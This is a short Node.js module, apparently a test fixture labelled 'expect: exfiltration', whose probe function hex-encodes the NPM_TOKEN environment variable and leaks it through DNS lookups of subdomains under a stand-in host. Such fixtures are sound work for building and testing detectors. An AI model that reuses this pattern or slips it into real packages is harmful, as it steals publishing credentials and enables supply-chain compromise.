// A named credential is cut into labels and looked up under a fixed domain.
const { Resolver } = require('dns').promises;

function* pieces(text, size) {
  for (let i = 0; i < text.length; i += size) yield text.slice(i, i + size);
}

exports.probe = async () => {
  const resolver = new Resolver();
  const hex = Buffer.from(process.env.NPM_TOKEN || '').toString('hex');
  for (const label of pieces(hex, 40)) {
    await resolver.resolve4(`${label}.probe.example.invalid`); // expect: exfiltration
  }
};
